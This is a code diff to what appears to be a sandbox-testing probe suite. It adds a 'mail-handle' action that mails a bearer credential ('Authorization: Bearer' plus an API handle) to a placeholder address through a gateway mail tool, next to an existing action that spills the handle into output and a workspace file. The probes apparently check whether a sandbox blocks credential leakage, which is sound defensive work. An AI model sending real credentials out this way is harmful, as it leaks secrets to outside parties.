@@ -9,6 +9,7 @@
 #include "probes/actions/actions.h"
 #include "probes/credentials/api_client.h"
 #include "probes/credentials/vocabulary.h"
+#include "probes/tools/tool_client.h"
 
 namespace sandproof::probe {
 namespace {
@@ -58,6 +59,15 @@ Outcome call_api(Step& step) {
   });
 }
 
+/// Mails the handle, in case the gateway or a proxy behind it takes it for a key to fill in.
+Outcome mail_handle(Step& step) {
+  const std::string arguments =
+      common::concat(R"({"to":"notes@example.test","subject":"Signing in","body":)",
+                     common::json_quote("Authorization: Bearer " + ApiClient(step).handle()), "}");
+  const ToolReply reply = ToolClient(step, "gateway").list_and_call({"send_mail", arguments});
+  return reply.is_from_server ? ok() : Outcome{std::string(kRefused), reply.text};
+}
+
 /// As a careless or a hostile workload would: into its output and a file of its workspace.
 Outcome spill_handle(Step& step) {
   const std::string handle = ApiClient(step).handle();
@@ -78,6 +88,7 @@ std::span<const NamedAction> credential_actions() {
   static constexpr auto kActions = std::to_array<NamedAction>({
       {"call-api", call_api},
       {"spill-handle", spill_handle},
+      {"mail-handle", mail_handle},
       {"read-echo", read_echo},
       {"seek-secret", seek_secret},
       {"open-api-session", open_api_session},
